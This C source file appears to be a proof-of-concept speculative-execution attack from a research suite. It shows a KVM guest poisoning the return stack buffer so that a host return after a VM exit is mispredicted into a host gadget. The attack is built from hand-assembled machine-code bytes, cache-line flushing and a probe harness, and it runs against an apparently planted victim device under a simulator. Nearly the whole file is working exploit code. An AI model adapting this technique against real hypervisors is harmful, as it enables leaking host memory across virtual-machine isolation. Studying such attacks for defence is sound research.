/*
 * A guest's last call before an exit ends where a gadget of the host's begins. KVM's first return
 * has no call of its own in the RSB, and is predicted to go there.
 */
#include <err.h>
#include <stddef.h>
#include <sys/ioctl.h>
#include <sys/mman.h>

#include "../common/host_victim.h"

enum { LINE = 64, CALL_BYTES = 5 };

static struct kernel_victim victim;
static const volatile uint8_t* kernel_stack;
static void (*call_then_exit)(uint32_t value, long unused, uint16_t port);
static bool trained;

/* Any return would use up what was planted, so the planting waits until the last moment. */
static void train(void) { trained = true; }

static long call_host(unsigned index) {
    write_port(VICTIM_PORT, index);
    for (unsigned at = 0; at < VICTIM_STACK_BYTES; at += LINE) flush_line(kernel_stack + at);
    if (trained)
        call_then_exit(VICTIM_PUBLIC_BYTE, 0, VICTIM_PORT);
    else
        write_port(VICTIM_PORT, VICTIM_PUBLIC_BYTE);
    return served_by(&victim);
}

int main(int argc, char** argv) {
    /* call 1f; int3; 1: mov %edi, %eax; out %eax, %dx; pop %rax; ret */
    static const char code[] = "\xe8\x01\x00\x00\x00\xcc\x89\xf8\xef\x58\xc3";
    require_simulator();
    victim = start_kernel_victim();
    connect_machine(&victim, VICTIM_SELECT);
    uint64_t gadget = 0;
    kernel_stack =
        mmap(NULL, VICTIM_STACK_BYTES, PROT_READ, MAP_SHARED, victim.device, VICTIM_STACK_OFFSET);
    if (kernel_stack == MAP_FAILED || ioctl(victim.device, VICTIM_EXIT_GADGET, &gadget) != 0)
        err(1, "/dev/planted-victim");
    call_then_exit = place_in_machine(gadget - CALL_BYTES, code, sizeof code);
    enter_machine(AS_KERNEL);
    for (unsigned at = 0; at < VICTIM_STACK_BYTES; at += LINE) map_in_machine(kernel_stack + at);

    const struct attack attack = {victim.shared->probe, kernel_stack, train, call_host};
    return demonstrate(&attack, argc, argv);
}
